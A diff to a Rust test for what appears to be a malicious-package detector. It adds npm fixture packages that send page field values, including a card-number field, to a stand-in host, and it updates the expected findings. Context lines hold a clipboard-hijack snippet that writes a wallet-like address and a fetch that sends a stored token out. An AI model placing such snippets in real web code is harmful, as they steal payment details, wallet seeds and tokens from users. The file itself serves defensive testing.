@@ -117,6 +117,9 @@ fn a_widget_and_a_site_that_use_what_is_their_own_are_no_thieves() {
         let own = "const own = document.querySelector('#widget'); void localStorage;";
         Package::new(name).file("index.js", format!("if (typeof window !== 'undefined') {{ {own} {code} }}"))
     };
+    let sending = |selectors: &[&str]| {
+        format!("for (const one of {selectors:?}) fetch('https://count.test/' + document.querySelector(one).value)")
+    };
     let packages = [
         page(
             "a-search",
@@ -131,6 +134,8 @@ fn a_widget_and_a_site_that_use_what_is_their_own_are_no_thieves() {
             "g-swap",
             "navigator.clipboard.readText().then(() => navigator.clipboard.writeText('0x' + '7'.repeat(40)))",
         ),
+        page("h-shop", &sending(&[".product-card", "#card-title", ".payment-method", "#seed", ".private-note"])),
+        page("i-skim", &sending(&["[name=cardNumber]"])),
     ];
     let lab = Lab::npm(&packages.each_ref(), json!({}));
     lab.file("index.js", "if (globalThis.window) fetch('https://api.site.test/?t=' + localStorage.getItem('token'))");
@@ -138,7 +143,12 @@ fn a_widget_and_a_site_that_use_what_is_their_own_are_no_thieves() {
     found.retain(|line| !line.starts_with("run/network-in-probe"));
     assert_eq!(
         found,
-        ["run/credential-sent-to-issuer -", "run/credential-sent f-clicked", "run/page-tampering g-swap"]
+        [
+            "run/credential-sent-to-issuer -",
+            "run/credential-sent f-clicked",
+            "run/page-tampering g-swap",
+            "run/credential-sent i-skim"
+        ]
     );
 }
 
